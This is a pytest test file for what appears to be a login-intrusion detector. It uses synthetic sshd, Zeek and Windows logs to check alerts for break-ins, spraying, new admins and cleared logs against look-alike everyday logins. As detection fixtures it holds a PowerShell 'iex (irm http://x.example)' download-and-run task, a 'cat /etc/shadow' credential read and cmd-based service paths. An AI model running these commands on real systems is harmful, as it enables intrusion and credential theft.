"""Signs that somebody got in, and the everyday logins that look like them."""

import json
from random import Random

import pytest

from streamdet_plugins.behaviours import login
from support import logs, windows
from support.logs import START, guesses, syslog
from support.signs import alerts, sentence, shown
from support.windows import event, failure, logon

OUTSIDER, INSIDER, SERVER = "203.0.113.9", "10.0.0.5", "10.0.0.1"
DAY = 86400


def accepted(source, at, user="root", method="password"):
    return [(at, "sshd", f"Accepted {method} for {user} from {source} port 50000 ssh2")]


def break_in(count=30, pause=0, source=OUTSIDER):
    return guesses(source, START + DAY, count) + accepted(source, START + DAY + 3 * count + pause)


def bots(days, per_day=8):
    rng = Random(0)
    return [
        row
        for n in range(days * per_day)
        for row in guesses(f"198.18.{n // 200}.{n % 200}", START + n * DAY / per_day, rng.randrange(3, 60))
    ]


def zeek(log, port, names, rows, source=OUTSIDER):
    ends = ["ts", "id.orig_h", "id.resp_h", "id.resp_p"]
    return logs.zeek_tsv(
        log, ends + names.split(), [(START + at, source, SERVER, port, *row) for at, *row in rows]
    )


def ending_in(last, tried, count=30):
    return [(2 * n, *tried) for n in range(count)] + [(2 * count, *last)]


def flows(rows, source=OUTSIDER):
    rows = [(at, "tcp", sent, received, "SF") for at, sent, received in rows]
    return zeek("conn", 22, "proto orig_bytes resp_bytes conn_state", rows, source)


def short_tries(packets):
    rows = [(n, "tcp", "ssh", 1500, 1800, "SF", packets, packets) for n in range(60)]
    names = "proto service orig_bytes resp_bytes conn_state orig_pkts resp_pkts"
    return zeek("conn", 2202, names, rows, INSIDER)


def eve_ftp(rows):
    ends = {"event_type": "ftp", "src_ip": OUTSIDER, "dest_ip": SERVER, "dest_port": 21, "flow_id": 1}
    return logs.text(
        json.dumps(
            {
                "timestamp": logs.stamp(START + at),
                **ends,
                "ftp": {"command": "PASS", "completion_code": [code]},
            }
        )
        for at, code in rows
    )


def as_root(*messages):
    return syslog(accepted(OUTSIDER, START) + [(START + 60 + n, *one) for n, one in enumerate(messages)])


def new_user(number=1002, shell="/bin/bash"):
    return "useradd", f"new user: name=eve, UID={number}, GID=1002, home=/home/eve, shell={shell}"


def sudo(command):
    return "sudo", f"root : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND={command}"


def tickets(names):
    data = {
        "TargetUserName": "ana@CORP",
        "IpAddress": INSIDER,
        "Status": "0x0",
        "TicketEncryptionType": "0x17",
    }
    return windows.log(event(n, 4769, "dc", ServiceName=name, **data) for n, name in enumerate(names))


def service(path):
    return windows.log([event(0, 7045, channel="System", ServiceName="up", ImagePath=path)])


TASK = "<Exec><Command>powershell.exe</Command><Arguments>iex (irm http://x.example)</Arguments></Exec>"
SIGNS = {
    "login_after_guessing": (
        syslog(break_in()),
        f'{OUTSIDER} logged in to gw as "root" after 30 failed attempts',
    ),
    "login_to_guessed_account": (
        syslog(bots(4) + accepted(OUTSIDER, START + 4 * DAY)),
        "while others were guessing that password, which nobody had used lately",
    ),
    "guessing_inside": (syslog(guesses(INSIDER, START, 40)), "may be guessing passwords: 36 failed logins"),
    "password_spraying": (windows.log(failure(n, f"user{n}") for n in range(7)), "it failed as 5 accounts"),
    "session_after_tries": (
        flows(ending_in((9000, 80000), (1500, 2500))),
        f"had a session with {SERVER} on port 22 after 30 short tries",
    ),
    "short_tries": (short_tries(11), f"short connections to {SERVER} on port 2202/tcp"),
    "logins_from_many_networks": (
        syslog(row for n in range(7) for row in accepted(f"{20 + n}.0.0.1", START + n)),
        'gw let "root" in from 6 outside networks',
    ),
    "changing_client_software": (
        zeek(
            "ssh", 22, "auth_success auth_attempts client", [(n, "true", 1, f"SSH-2.0-{n}") for n in range(6)]
        ),
        f"let {OUTSIDER} in under 5 different names",
    ),
    "new_account": (
        as_root(new_user(0)),
        f'{OUTSIDER} created the account "eve" on gw, with root\'s user id',
    ),
    "new_administrator": (
        as_root(("usermod", "add 'eve' to group 'sudo'")),
        'added "eve" to the group "sudo"',
    ),
    "credential_files": (
        as_root(sudo("/bin/cat /etc/shadow")),
        f"{OUTSIDER} opened stored credentials on gw",
    ),
    "new_service": (service("%COMSPEC% /c whoami"), 'WS1 installed the service "up", which runs %COMSPEC%'),
    "new_task": (
        windows.log(
            [logon(0, "ana"), event(1, 4698, SubjectLogonId="0x3e8", TaskName="up", TaskContent=TASK)]
        ),
        f'{INSIDER} scheduled the task "up" on WS1, which runs powershell.exe iex',
    ),
    "cleared_log": (windows.log([event(0, 1102)]), "WS1 cleared the Security log"),
    "service_tickets_issued": (
        tickets(f"svc{n}" for n in range(5)),
        "got tickets for 4 service accounts from DC",
    ),
    "borrowed_accounts": (
        windows.log(event(n, 4648, SubjectUserName="ana", TargetUserName=f"user{n}") for n in range(6)),
        'WS1 had "ana" try the credentials of 5 other accounts',
    ),
    "logins_to_many_hosts": (
        windows.log(logon(n, "ana", host=f"ws{n}") for n in range(7)),
        'logged in as "ana" to 7 new hosts',
    ),
}


@pytest.mark.parametrize("name", [sign.name for sign in login.SIGNS])
def test_each_sign_says_what_it_saw_however_the_log_is_cut_or_restarted(name):
    log, expected = SIGNS[name]
    assert expected in sentence(name, log)


SLOWLY = [row for n in range(40) for row in guesses(OUTSIDER, START + DAY + 15 * n, 1)]
SPRAY = [row for n in range(6) for row in guesses(OUTSIDER, START + 600 * n, 1, f"user{n}")]
BREAK_INS = {
    "days after the guessing": syslog(break_in(pause=5 * DAY)),
    "from a known address": syslog(accepted(OUTSIDER, START) + break_in()),
    "slowly, from a known address": syslog(
        accepted(OUTSIDER, START) + SLOWLY + accepted(OUTSIDER, START + DAY + 600)
    ),
    "after one try at each account": syslog(SPRAY + accepted(OUTSIDER, START + 4000, "ana")),
    "ssh.log": zeek("ssh", 22, "auth_success auth_attempts", ending_in(("true", 1), ("false", 1))),
    "ssh.log with no result": zeek("ssh", 22, "auth_success auth_attempts", ending_in(("true", 1), ("-", 2))),
    "Bro's ssh.log": zeek("ssh", 22, "status", ending_in(("success",), ("failure",))),
    "rfb.log": zeek("rfb", 5900, "auth", ending_in(("true",), ("false",))),
    "ntlm.log": zeek("ntlm", 445, "username success", ending_in(("ana", "true"), ("ana", "-"))),
    "kerberos.log": zeek(
        *("kerberos", 88, "request_type client success error_msg"),
        ending_in(("AS", "ana/CORP", "true", "-"), ("AS", "ana/CORP", "false", "KDC_ERR_PREAUTH_FAILED")),
    ),
    "FTP in EVE": eve_ftp(ending_in(("230",), ("530",))),
    "conn.log": flows(ending_in((9000, 80000), (1500, 2500))),
    "Windows": windows.log([*(failure(n, "ana", OUTSIDER) for n in range(30)), logon(31, "ana", OUTSIDER)]),
}


@pytest.mark.parametrize("name", BREAK_INS)
def test_a_break_in_alerts_with_no_baseline(name):
    assert alerts(BREAK_INS[name])[-1].startswith((f"{OUTSIDER} logged in to", f"{OUTSIDER} may have got in"))


def test_weeks_of_bots_make_a_few_alerts_and_the_one_that_gets_in_is_told():
    at = START + 21 * DAY
    said = alerts(syslog(bots(21) + guesses(OUTSIDER, at, 12) + accepted(OUTSIDER, at + 40)))
    assert f'{OUTSIDER} logged in to gw as "root" after 12 failed attempts' in said[-1]
    assert len(said) <= 5


def test_an_inside_guesser_is_told_again_when_it_gets_in():
    guessing, got_in = alerts(syslog(break_in(source=INSIDER)))
    assert guessing.startswith(f"{INSIDER} may be guessing")
    assert got_in.startswith(f"{INSIDER} logged in")


def test_guessing_at_an_account_in_use_is_told_among_the_bots():
    rows = bots(5) + accepted(INSIDER, START, "ana") + guesses(OUTSIDER, START + 5 * DAY, 60, "ana")
    assert alerts(syslog(rows))[-1].startswith(f"{OUTSIDER} may be guessing")


def test_an_attempt_that_leaves_three_lines_counts_once():
    rows = []
    for n in range(24):
        pam = f"pam_unix(sshd:auth): authentication failure; logname= uid=0 tty=ssh ruser= rhost={OUTSIDER} "
        rows += [(START + n, "sshd", one) for one in (pam, f"Invalid user user{n % 2} from {OUTSIDER}")]
        rows += guesses(OUTSIDER, START + n, 1, f"invalid user user{n % 2}")
    (alert,) = alerts(syslog(rows + accepted(OUTSIDER, START + 30)))
    assert alert.endswith("after about 24 failed attempts on 2 accounts")


def mail(at, said):
    return at, "dovecot", f"imap-login: {said}: user=<ana>, method=PLAIN, rip={OUTSIDER}, lip={SERVER}"


STALE = [mail(logs.LATE + 120 * n, "Disconnected (auth failed, 1 attempts in 2 secs)") for n in range(50)]
PAM = f"pam_unix(sshd:auth): authentication failure; logname= uid=0 tty=ssh ruser= rhost={INSIDER}  user=ana"
EVERYDAY = {
    "a typo": guesses(OUTSIDER, logs.LATE, 1, "ana") + accepted(OUTSIDER, logs.LATE + 9, "ana"),
    "a forgotten password": guesses(OUTSIDER, logs.LATE, 6, "ana")
    + accepted(OUTSIDER, logs.LATE + 60, "ana"),
    "a phone with an old password": [*STALE, mail(logs.LATE + 6100, "Login")],
    "a directory behind PAM": [
        row
        for at in range(0, 1200, 20)
        for row in [(logs.LATE + at, "sshd", PAM), *accepted(INSIDER, logs.LATE + at + 1, "ana")]
    ],
    "an office behind one address": [
        row
        for n in range(30)
        for row in guesses(OUTSIDER, logs.LATE + 60 * n, 2, f"user{n}")
        + accepted(OUTSIDER, logs.LATE + 60 * n + 9, f"user{n}")
    ],
    "an administrator who adds a colleague": [
        *accepted(INSIDER, logs.LATE, method="publickey"),
        (logs.LATE + 9, *new_user()),
        (logs.LATE + 20, "usermod", "add 'eve' to group 'sudo'"),
    ],
}


@pytest.mark.parametrize("name", EVERYDAY)
def test_everyday_logins_make_no_alert(name):
    assert alerts(syslog(logs.messages(Random(6)) + EVERYDAY[name])) == []


@pytest.mark.parametrize(("packets", "count"), [(11, 1), (20, 0)])
def test_a_burst_of_ssh_connections_alerts_unless_they_were_long_enough_to_run_a_command(packets, count):
    assert len(alerts(short_tries(packets))) == count


def test_the_owner_of_a_guessed_account_may_travel():
    rows = bots(4) + accepted("192.0.2.1", START + 9) + accepted(OUTSIDER, START + 4 * DAY)
    assert not [alert for alert in alerts(syslog(rows)) if OUTSIDER in alert]


HARMLESS = {
    "a key after guesses": syslog(
        guesses(OUTSIDER, START, 30) + accepted(OUTSIDER, START + 99, method="publickey")
    ),
    "a daemon's account": as_root(new_user(120, "/usr/sbin/nologin")),
    "an ordinary group": as_root(("usermod", "add 'eve' to group 'audio'")),
    "a look at a file's owner": as_root(sudo("/bin/ls -l /etc/shadow")),
    "tickets for computers": tickets(f"WS{n}$" for n in range(20)),
    "a client that has had sessions": flows([(-9, 9000, 80000), *ending_in((9000, 80000), (1500, 2500))]),
    "a program with a name that does not exist": zeek(
        *("kerberos", 88, "request_type client success error_msg"),
        [(n, "AS", "old/CORP", "false", "KDC_ERR_C_PRINCIPAL_UNKNOWN") for n in range(200)],
        INSIDER,
    ),
    "a scan of host keys": zeek("ssh", 22, "auth_success auth_attempts", ending_in(("true", 1), ("-", 0))),
}


@pytest.mark.parametrize("name", HARMLESS)
def test_look_alikes_show_no_sign(name):
    assert shown(HARMLESS[name]).isdisjoint(SIGNS)


def test_what_a_service_runs_decides_whether_it_alerts():
    assert alerts(service("C:\\Program Files\\Vendor\\up.exe")) == []
    assert len(alerts(service("cmd.exe /c echo a > \\\\.\\pipe\\b"))) == 1
